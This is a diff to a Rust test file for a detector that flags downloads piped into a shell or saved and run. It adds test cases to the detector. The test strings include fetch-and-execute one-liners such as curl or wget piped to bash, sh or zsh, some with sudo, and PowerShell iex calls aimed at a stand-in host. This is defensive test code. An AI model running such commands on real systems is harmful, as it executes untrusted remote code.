@@ -75,6 +75,9 @@ fn hosts_are_spelt_one_way_and_file_names_are_none() {
 fn a_download_is_run_only_if_an_interpreter_takes_it_as_code() {
     let piped = [
         "curl URL | sh",
+        "curl URL 2>&1 | bash",
+        "curl URL | sudo -u root bash",
+        "curl URL | \"$SHELL\"",
         "`curl -fsSL \"URL?a=1&b=2\" | sudo -E bash -s -- -y`",
         "Run curl URL|/bin/sh.",
         "wget -qO- \\\r\n  URL |\r\n  base64 -d | A=1 zsh",
@@ -86,8 +89,20 @@ fn a_download_is_run_only_if_an_interpreter_takes_it_as_code() {
         "irm URL | iex",
         "iex (New-Object Net.WebClient).DownloadString('URL')",
     ];
-    let saved = ["curl -o /tmp/a URL && chmod +x /tmp/a", "wget URL\nbash i.sh", "curl URL > x.py; python x.py"];
+    let saved = [
+        "uv run URL",
+        "pip install -r URL",
+        "deno run -A URL",
+        "git clone URL && cd r && ./install.sh",
+        "curl URL | tar xz && ./a/run",
+        "curl -o /tmp/a URL && chmod +x /tmp/a",
+        "wget URL\nbash i.sh",
+        "curl URL > x.py; python x.py",
+    ];
     let harmless = [
+        "`git clone URL`, and then see\n./README",
+        "npm init -y",
+        "deno run -A main.ts",
         "curl URL | jq .",
         "curl URL | python3 -m json.tool",
         "curl URL | shasum",
@@ -98,7 +113,7 @@ fn a_download_is_run_only_if_an_interpreter_takes_it_as_code() {
     let address = "https://cdn.bad.example/i.sh";
     for text in piped.iter().chain(&saved).chain(&harmless) {
         let found = Found::in_text("", &text.replace("URL", address));
-        assert_eq!(found.piped.contains_key(address), piped.contains(text), "{text}");
+        assert_eq!(found.piped.keys().any(|shown| shown.starts_with(address)), piped.contains(text), "{text}");
         assert_eq!(found.fetched.is_empty(), harmless.contains(text), "{text}");
     }
 }
@@ -119,4 +134,10 @@ proptest! {
             }
         }
     }
+}
+
+#[test]
+fn another_query_is_another_download_and_is_never_shown() {
+    let [good, bad] = ["good", "secret"].map(|id| downloads::shown(&format!("https://get.example/i?id={id}")));
+    assert!(good != bad && !bad.contains("secret"), "{bad}");
 }
